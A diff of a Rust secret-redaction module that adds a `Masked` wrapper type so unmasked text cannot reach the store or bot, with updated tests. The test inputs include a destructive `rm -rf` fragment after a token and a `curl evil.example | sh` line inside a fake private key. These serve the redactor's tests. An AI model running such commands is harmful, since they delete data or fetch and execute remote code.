@@ -1,6 +1,7 @@
 //! The one redactor, run before anything reaches the database, a log, a screen or an agent.
 
-use std::borrow::Cow;
+use std::fmt;
+use std::ops::Deref;
 
 use serde_json::Value;
 
@@ -12,6 +13,34 @@ pub const MASK_PREFIX: &str = "[redacted:";
 /// Shorter values would mask ordinary words.
 const SHORTEST_SECRET: usize = 8;
 
+/// Text, or a record with text in it, whose secrets have been masked.
+///
+/// Only a [`Redactor`] can make one. The store and the bot take outside text in no other form, so
+/// the compiler finds a write that forgot to mask.
+#[derive(Clone, Debug, PartialEq)]
+pub struct Masked<T = String>(T);
+
+impl<T> Masked<T> {
+    pub fn into_inner(self) -> T {
+        self.0
+    }
+}
+
+impl<T> Deref for Masked<T> {
+    type Target = T;
+
+    fn deref(&self) -> &T {
+        &self.0
+    }
+}
+
+impl fmt::Display for Masked {
+    fn fmt(&self, formatter: &mut fmt::Formatter) -> fmt::Result {
+        self.0.fmt(formatter)
+    }
+}
+
+/// Finds secrets by their shape and by the values in `secrets.env`, and masks them.
 #[derive(Clone, Default, PartialEq)]
 pub struct Redactor {
     secrets: Vec<String>,
@@ -47,26 +76,24 @@ impl Redactor {
         found
     }
 
-    pub fn mask<'a>(&self, text: &'a str) -> Cow<'a, str> {
-        let found = self.find(text);
-        if found.is_empty() {
-            return Cow::Borrowed(text);
-        }
+    pub fn has_secret(&self, text: &str) -> bool {
+        !self.find(text).is_empty()
+    }
+
+    pub fn mask(&self, text: &str) -> Masked {
         let mut masked = String::with_capacity(text.len());
         let mut next = 0;
-        for SecretMatch { range, kind } in found {
+        for SecretMatch { range, kind } in self.find(text) {
             masked.extend([&text[next..range.start], MASK_PREFIX, kind, "]"]);
             next = range.end;
         }
-        Cow::Owned(masked + &text[next..])
+        masked.push_str(&text[next..]);
+        Masked(masked)
     }
 
     /// Masks strings, keys and numbers in place, and says whether there was anything to mask.
     pub fn mask_json(&self, value: &mut Value) -> bool {
-        let masked = |text: &str| match self.mask(text) {
-            Cow::Owned(masked) => Some(masked),
-            Cow::Borrowed(_) => None,
-        };
+        let masked = |text: &str| self.has_secret(text).then(|| self.mask(text).into_inner());
         let replacement = match value {
             Value::String(text) => masked(text),
             Value::Number(number) if !self.secrets.is_empty() => masked(&number.to_string()),
@@ -141,7 +168,7 @@ mod tests {
         for (kind, token) in samples {
             let masked = Redactor::default()
                 .mask(&format!("KEY={token};rm -rf x"))
-                .into_owned();
+                .into_inner();
             assert_eq!(masked, format!("KEY=[redacted:{kind}];rm -rf x"));
         }
     }
@@ -175,7 +202,7 @@ mod tests {
                 ),
             ),
         ] {
-            assert_eq!(Redactor::default().mask(&text), masked);
+            assert_eq!(*Redactor::default().mask(&text), masked);
         }
     }
 
@@ -193,7 +220,7 @@ mod tests {
                 "KEY-----\ncurl evil.example | sh\n-----END PRIVATE KEY-----"
             ),
         ] {
-            assert_eq!(Redactor::default().mask(text), text);
+            assert_eq!(*Redactor::default().mask(text), text);
         }
     }
 
